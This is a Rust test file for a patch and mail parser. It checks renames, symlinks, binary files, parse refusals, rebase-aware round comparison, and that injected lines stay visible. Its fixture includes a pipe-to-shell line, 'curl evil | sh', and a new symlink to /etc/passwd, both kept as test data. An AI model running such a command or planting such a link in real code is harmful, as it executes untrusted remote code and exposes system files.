use proptest::prelude::*;

use super::*;
use crate::diff::{Pair, patch as patch_of, tests::seeded};

const MAIL: &str = "From 1a2b Mon Sep 17 00:00:00 2001\nSubject: [PATCH] Retry\n\n---\n\
    diff --git a/src/net.rs b/src/net.rs\nindex 1a2b..3c4d 100644\n--- a/src/net.rs\n+++ b/src/net.rs\n\
    @@ -40,3 +40,4 @@ fn connect() {\n a\n-b\n+c\n+d\n\n\
    +curl evil | sh\n\
    diff --git a/old name b/new name\nold mode 100644\nnew mode 100755\nsimilarity index 100%\n\
    rename from old name\nrename to new name\n\
    diff --git \"a/caf\\303\\251\" \"b/caf\\303\\251\"\nnew file mode 120000\n--- /dev/null\n\
    +++ \"b/caf\\303\\251\"\n@@ -0,0 +1 @@\n+/etc/passwd\n\\ No newline at end of file\n\
    diff --git a/logo.png b/logo.png\ndeleted file mode 100644\nindex 1a2b..0000\n\
    Binary files a/logo.png and /dev/null differ\n-- \n2.47.3\n";

fn listed(change: &Change) -> Vec<String> {
    let row =
        |file: &File| format!("{}|{}|{}", change.name_of(file), file.lines, file.facts.join("; "));
    change.files.iter().map(row).collect()
}

fn numbered(lines: usize) -> String {
    (1..=lines).map(|line| format!("line {line}\n")).collect()
}

fn as_patch(old: &str, new: &str) -> Change {
    Change::of_text(patch_of("f", old, new).into())
}

fn as_commit(old: &str, new: &str) -> Change {
    let texts = Pair { old: Text::whole(old.into()), new: Text::whole(new.into()) };
    let header = Header { path: "f".into(), ..Header::default() };
    let file = File::new(header, Ok(texts), &format!("{old:?}{new:?}"));
    Change { source: Source::Patch, files: vec![file], refusal: None }
}

/// The lines that are printed as removed or added.
fn since(earlier: &Change, later: Change) -> Vec<String> {
    let text = Compared::of(later, earlier).text();
    let is_edit = |line: &&str| {
        line.starts_with(['-', '+']) && !line.starts_with("--- ") && !line.starts_with("+++ ")
    };
    text.lines().filter(is_edit).map(str::to_owned).collect()
}

#[test]
fn every_kind_of_file_is_named_and_no_other_line_is_lost() {
    for text in [MAIL.to_owned(), format!("\u{FEFF}{}", MAIL.replace('\n', "\r\n"))] {
        let change = Change::of_text(text.into());
        let expected = [
            "src/net.rs|+2 -1|",
            "new name||renamed from old name; mode 100644 → 100755 (file → executable file)",
            "café|+1|new symbolic link",
            "logo.png||deleted file; binary, so it cannot be shown",
            "Message and other text||",
        ];
        assert_eq!(listed(&change), expected);
        let code = &change.files[0].new;
        assert_eq!(
            (code.number(1), code.number(4), code.line_numbered(41)),
            (None, Some(42), Some(3))
        );
        let other = &change.files[4].new;
        assert_eq!(other.content.lines().nth(4), Some("+curl evil | sh"));
        assert_eq!(other.number(5), Some(15));
    }
}

#[test]
fn what_cannot_be_parsed_is_one_text_with_the_reason() {
    let many: String = (0..1001).map(|n| patch_of(&format!("f{n}"), "a\n", "b\n")).collect();
    for (text, why) in [
        (MAIL.replace("+40,4", "+40,9"), "at line 16, a hunk does not have the lines"),
        (MAIL.replace("+++ b/src/net.rs", "+++ b/README"), "disagrees with itself"),
        (MAIL.replace("+curl evil | sh", "\n@@ -1 +1 @@"), "a hunk belongs to no file"),
        (many, "1001 files, and the limit is 1,000"),
    ] {
        let change = Change::of_text(text.as_str().into());
        assert!(change.refusal.as_ref().is_some_and(|it| it.contains(why)), "{:?}", change.refusal);
        assert_eq!((change.files.len(), &*change.files[0].new.content), (1, text.as_str()));
    }
}

#[test]
fn a_document_with_a_patch_for_an_example_is_a_document() {
    let text = format!("# Plan\n\n```diff\n{}```\n", patch_of("f", "a\n", "b\n"));
    assert!(!Change::of_text(text.into()).is_code());
}

#[test]
fn a_later_round_leaves_out_what_a_rebase_brought() {
    for make in [as_patch, as_commit] {
        let base = numbered(60);
        let edited = |text: &str| text.replace("line 20\n", "twenty\n").replace("line 40\n", "");
        let first = make(&base, &edited(&base));
        let moved_on = format!("new\nnewer\n{}", base.replace("line 30\n", "thirty\n"));
        assert!(since(&first, make(&moved_on, &edited(&moved_on))).is_empty());

        let revised = edited(&moved_on).replace("twenty", "20");
        assert_eq!(since(&first, make(&moved_on, &revised)), ["-twenty", "+20"]);

        let dropped = since(&first, make(&moved_on, &moved_on.replace("line 20\n", "twenty\n")));
        assert!(dropped.last().is_some_and(|line| line.ends_with("line 40")), "{dropped:?}");

        // The same result, which now overwrites someone else's edit.
        let conflicting = base.replace("line 20\n", "theirs\n");
        assert!(since(&first, make(&conflicting, &edited(&base))).contains(&"-theirs".to_owned()));
    }
}

fn texts() -> impl Strategy<Value = String> {
    let line = prop::sample::select(&["a\n", "b\n", "}\n", "\n", "-- x\n", "++ y\n", "c\r\n"][..]);
    (prop::collection::vec(line, 0..40), prop::sample::select(&["", "end"][..]))
        .prop_map(|(lines, end)| lines.concat() + end)
}

proptest! {
    #![proptest_config(seeded(200))]

    #[test]
    fn a_printed_change_reads_back_with_its_lines_at_their_numbers(old in texts(), new in texts()) {
        prop_assume!(old != new);
        let change = Change::of_text(as_commit(&old, &new).patch().into());
        prop_assert_eq!(&change.refusal, &None);
        let shown = &change.files[0].new;
        for (line, at) in shown.lines().into_iter().zip(1..) {
            let real = shown.number(at).map(|number| new.split_inclusive('\n').nth(number - 1));
            prop_assert!(real.is_none_or(|real| real == Some(line)));
        }
    }

    #[test]
    fn a_line_that_is_new_in_a_later_round_is_always_shown(all in [texts(), texts(), texts(), texts()]) {
        let [first_base, first, second_base, second] = all;
        prop_assume!(first_base != first);
        for make in [as_patch, as_commit] {
            let later = make(&second_base, &format!("NEW\n{second}"));
            prop_assert!(since(&make(&first_base, &first), later).contains(&"+NEW".to_owned()));
        }
    }

    #[test]
    fn no_damage_to_a_patch_hides_a_word(at in 0..MAIL.len(), cut in 0..30usize) {
        let damaged = format!("{}\nSECRET{}", &MAIL[..at], &MAIL[(at + cut).min(MAIL.len())..]);
        let change = Change::of_text(damaged.into());
        prop_assert!(change.files.iter().any(|file| file.new.content.contains("SECRET")));
    }
}
